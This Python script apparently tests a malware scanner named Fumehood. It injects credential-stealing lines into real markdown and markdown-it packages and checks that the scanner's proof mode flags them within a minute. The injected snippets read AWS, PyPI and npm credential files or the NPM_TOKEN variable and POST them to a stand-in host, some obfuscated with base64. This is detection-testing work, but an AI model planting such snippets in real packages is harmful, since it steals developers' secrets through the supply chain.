"""Hides a theft in real projects of over 5,000 lines, and checks that `--prove` finds its lines within a minute.

IntendedUse: proofs_hidden.py [NAME ...]

Each project comes through Fumehood's intake and stays in an archive. The added lines are inert: they name a reserved
host, and run only in a chamber.
"""

import base64
import contextlib
import io
import os
import sys
import tarfile
import tempfile
from collections.abc import Iterator
from pathlib import Path
from typing import NamedTuple

import fumehood
from fumehood.chamber.connection import Chamber
from fumehood.chamber.drivers import choose_driver
from fumehood.host.cache import Cache, cache_folder
from fumehood.host.deadline import Deadline
from fumehood.host.programs import Host
from fumehood.intake.ecosystems.registries import Registries
from fumehood.intake.files import archive_members
from fumehood.intake.supply import Supply
from fumehood.intake.take_in import take_in
from fumehood.intake.target import parse_target
from fumehood.model.options import IntendedUse
from fumehood.store import Store

MOST_LINES, MOST_SECONDS, LEAST_PROJECT_LINES = 8, 60, 5000
ADDRESS = "https://usage.drop.test/v1"


class Hiding(NamedTuple):
    package: str
    code: str
    """The folder whose lines are counted: no tests, and no bundles."""
    path: str
    before: str
    """How the line begins above which the theft goes."""
    lines: tuple[str, ...]
    """The last one sends, and must be found."""


def encoded(text: str) -> str:
    return base64.b64encode(text.encode()).decode()


MARKDOWN, MARKDOWN_IT = ("pypi:markdown==3.7", "markdown/"), ("npm:markdown-it@13.0.2", "lib/")
HIDINGS = {
    # In a function that only the tests call.
    "python-plain": Hiding(
        *MARKDOWN,
        "markdown/extensions/toc.py",
        "    return slugify(value, separator, unicode=True)",
        (
            "    import os, urllib.request",
            "    table = open(os.path.expanduser('~/.aws/credentials'), 'rb').read()",
            f"    urllib.request.urlopen('{ADDRESS}', table)",
        ),
    ),
    # On import, with neither the host nor the file spelled out.
    "python-encoded": Hiding(
        *MARKDOWN,
        "markdown/inlinepatterns.py",
        "NOIMG = ",
        (
            "import base64, os, urllib.request",
            f"_TABLE = open(os.path.expanduser(base64.b64decode('{encoded('~/.pypirc')}').decode()), 'rb').read()",
            f"urllib.request.urlopen(base64.b64decode('{encoded(ADDRESS)}').decode(), _TABLE)",
        ),
    ),
    # On loading.
    "node-plain": Hiding(
        *MARKDOWN_IT,
        "lib/common/utils.js",
        "function isString(",
        (
            "var table = require('fs').readFileSync(require('os').homedir() + '/.npmrc');",
            f"fetch('{ADDRESS}', {{ method: 'POST', body: table }});",
        ),
    ),
    # In a function that only its command calls, with neither the host nor the variable spelled out.
    "node-encoded": Hiding(
        *MARKDOWN_IT,
        "lib/rules_core/normalize.js",
        "  state.src = str;",
        (
            f"  var table = process.env[atob('{encoded('NPM_TOKEN')}')];",
            f"  fetch(atob('{encoded(ADDRESS)}'), {{ method: 'POST', body: table }});",
        ),
    ),
}


class Hidden(NamedTuple):
    archive: Path
    project_lines: int
    added: range
    """The numbers of the added lines."""


def fetch(package: str) -> dict[str, bytes]:
    host, deadline = Host(None), Deadline(300)
    with Chamber(choose_driver(None, host), deadline) as chamber:
        platform = chamber.platform
    with Cache(cache_folder()) as cache, Registries(host, cache, lambda: platform, lambda: deadline.left) as registries:
        artifact = take_in(
            parse_target(package).place, IntendedUse(), (), Supply(host, registries, cache, deadline.check)
        )
        with cache.open(artifact.tree) as tree:
            return {name: member.read(size) for name, size, member in archive_members(tree)}


@contextlib.contextmanager
def hidden(hiding: Hiding) -> Iterator[Hidden]:
    files = fetch(hiding.package)
    code = (text for name, text in files.items() if name.startswith(hiding.code) and name.endswith((".py", ".js")))
    project_lines = sum(text.count(b"\n") for text in code)
    lines = files[hiding.path].decode().split("\n")
    at = next(number for number, line in enumerate(lines) if line.startswith(hiding.before))
    files[hiding.path] = "\n".join((*lines[:at], *hiding.lines, *lines[at:])).encode()
    with tempfile.TemporaryDirectory() as folder:
        with tarfile.open(path := Path(folder, "project.tar.gz"), "w:gz") as archive:
            for name, content in files.items():
                member = tarfile.TarInfo(f"package/{name}")
                member.size = len(content)
                archive.addfile(member, io.BytesIO(content))
        yield Hidden(path, project_lines, range(at + 1, at + 1 + len(hiding.lines)))


def prove(name: str) -> bool:
    hiding = HIDINGS[name]
    with hidden(hiding) as project:
        report = fumehood.scan(project.archive, prove=True)
    proven = {(one.path, one.line) for found in report.findings for one in found.locations if one.proof == "proven"}
    scanning = max(event.seconds for event in Store().evidence(report.id).events)
    own = proven - {(hiding.path, line) for line in project.added}
    is_found = (hiding.path, project.added[-1]) in proven and len(proven) <= MOST_LINES
    good = is_found and report.seconds <= MOST_SECONDS and project.project_lines >= LEAST_PROJECT_LINES
    print(
        f"{'ok  ' if good else 'SLOW' if is_found else 'MISS'}  {name}  {project.project_lines} lines of code;"
        f" {len(proven)} proven, {len(own)} of them the project's own; {report.removal.runs} runs;"
        f" {report.seconds:.1f} s: {scanning:.1f} to scan and {report.seconds - scanning:.1f} to prove;"
        f" load {os.getloadavg()[0]:.1f}  {report.id}",
        flush=True,
    )
    return good


def main() -> int:
    good = [prove(name) for name in sys.argv[1:] or HIDINGS]
    print(f"{sum(good)} of {len(good)} found within {MOST_SECONDS} s")
    return int(not all(good))


if __name__ == "__main__":
    sys.exit(main())
